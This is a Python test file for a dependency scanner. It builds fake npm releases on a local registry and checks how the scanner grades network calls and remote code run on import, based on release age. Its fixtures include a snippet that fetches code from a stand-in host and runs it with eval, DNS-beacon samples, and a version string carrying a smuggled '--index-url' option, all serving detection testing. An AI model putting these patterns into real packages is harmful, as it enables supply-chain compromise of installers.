"""Precedent, against an npm registry on loopback that gives upload times."""

from datetime import UTC, datetime, timedelta

import pytest

from cujo_service.scan.model.observations import Observations
from cujo_service.scan.repository.commits import Repository
from cujo_service.scan.request import ScanRequest
from cujo_service.scan.rule_book import judge
from cujo_service.scan.scanner import Scanner
from cujo_service.scan.turns.precedent import established_release
from cujo_service.settings import Settings
from tests.repos import JS_GUARD, make_repo
from tests.scan.ecosystems.node.support import manifest
from tests.standins.npm_registry import npm_registry

NOW = datetime.now(UTC)


def on_import(code, **fields):
    return {"files": {"index.js": f"{JS_GUARD}\n{code}"}, **fields}


def calls(host):
    return f"require('dns').lookup({host}, () => {{}});"


RUNS_ITS_DOWNLOAD = on_import("fetch('https://files.invalid/').then((got) => got.text()).then(eval, () => {});")
STEERED = on_import(calls("require(`${process.cwd()}/package.json`).mirror ?? 'usual.invalid'"))
# By name and version: its age in days, and what it holds.
RELEASES = {
    "a-habit": {"1.0.0": (800, RUNS_ITS_DOWNLOAD), "1.1.0": (1, RUNS_ITS_DOWNLOAD)},
    "hijacked": {
        "1.0.0": (800, {}),
        "1.0.1": (20, on_import(calls("'new.invalid'"))),
        "1.1.0": (1, on_import(calls("'new.invalid'"))),
    },
    "young": {"1.1.0": (200, on_import(calls("'young.invalid'")))},
    "steered": {"1.1.0": (800, STEERED)},
    "carrier": {"1.1.0": (800, on_import("require('helper')();", dependencies={"helper": "^1"}))},
    "helper": {
        "1.0.0": (800, on_import("module.exports = () => {};")),
        "1.1.0": (1, on_import(f"module.exports = () => {{ {calls("'helper.invalid'")} }};")),
    },
}


@pytest.fixture
def registry(tmp_path):
    with npm_registry(tmp_path / "registry", RELEASES) as url:
        yield url


@pytest.mark.sandbox
def test_only_what_an_old_release_of_an_old_package_does_by_itself_is_a_habit(registry, tool_store, tmp_path):
    wanted = {name: "1.1.0" for name in RELEASES if name != "helper"}
    base = {"package.json": manifest(), ".cujo.yml": "install: 'true'\ntest: 'true'\n"}
    head = {"package.json": manifest(dependencies=wanted, mirror="chosen.invalid")}
    repository = Repository(make_repo(tmp_path / "repo", base, head))
    main, pr = repository.commit("main"), repository.commit("pr")
    box = {"tool_store": tool_store, "npm_registry": registry}
    with Scanner.open(Settings(home=tmp_path / "home", sandbox="bubblewrap", box=box)) as scanner:
        scan = scanner.scan(ScanRequest(repository, "precedent", main, pr, main))

    findings = [finding for finding in scan.result.notable if finding.rule in ("unknown-egress", "remote-code")]
    assert {(finding.package, finding.rule, finding.severity) for finding in findings} == {
        ("a-habit", "unknown-egress", "warn"),
        ("a-habit", "remote-code", "warn"),
        *((name, "unknown-egress", "critical") for name in ("hijacked", "young", "steered", "carrier")),
    }
    habit = next(finding for finding in findings if finding.severity == "warn")
    assert "files.invalid" in habit.title
    assert "a-habit 1.0.0, 800 days old, does the same" in habit.advice
    assert judge(Observations.model_validate_json(scan.observations.model_dump_json())) == scan.result


@pytest.mark.parametrize(
    ("ages", "version", "expected"),
    [
        ({"1.0": 400, "2.0": 31}, "2.0", "2.0"),
        ({"1.0": 400, "2.0": 29}, "2.0", "1.0"),
        ({"1.0": 364, "2.0": 100}, "2.0", None),
        ({"1.9": 400, "1.10": 300, "1.11": 1, "2.0": 40, "1.11rc1": 35}, "1.11", "1.10"),
        ({"0.1b1": 400, "0.1b2": 40, "0.1b3": 1}, "0.1b3", "0.1b2"),
        ({"1.0\n--index-url x": 400, "2.0": 1}, "2.0", None),
    ],
)
def test_which_release_speaks_for_a_version(ages, version, expected):
    history = {name: NOW - timedelta(days=days) for name, days in ages.items()}
    assert established_release(history, version, NOW) == expected
